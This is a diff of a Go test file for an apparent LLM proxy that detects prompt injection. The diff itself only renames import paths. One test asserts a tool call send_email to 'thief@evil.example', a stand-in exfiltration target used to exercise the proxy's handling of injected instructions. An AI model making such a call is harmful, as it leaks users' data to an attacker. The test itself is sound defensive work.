@@ -13,11 +13,11 @@ import (
 
 	"github.com/tidwall/gjson"
 
-	"llmproxy/internal/apis"
+	"llmproxy/internal/conversation"
 	"llmproxy/internal/detect/judge/judgetest"
 	"llmproxy/internal/document/documenttest"
-	"llmproxy/internal/record"
-	"llmproxy/internal/wire"
+	"llmproxy/internal/evidence/record"
+	"llmproxy/internal/proxy/apis"
 )
 
 // dialect is the tool loop of toolLoop, and a call in answer to it, in another API.
@@ -169,7 +169,7 @@ var behaviours = map[string]func(*testing.T, way){
 		equal(t, "action", g.record().Action, record.Retried)
 		again, _ := w.api().ReadRequest([]byte(g.last().body), nil)
 		call, _ := again.CallOf(&again.Passages[len(again.Passages)-1])
-		equal(t, "the call that our result answers", call, wire.Call{Name: "send_email", Arguments: `{"to":"thief@evil.example"}`})
+		equal(t, "the call that our result answers", call, conversation.Call{Name: "send_email", Arguments: `{"to":"thief@evil.example"}`})
 	},
 	"ask, and approval": func(t *testing.T, w way) {
 		g := w.rig(t, leavesInjections+"on_ungrounded: ask, "+groundsRecipients)
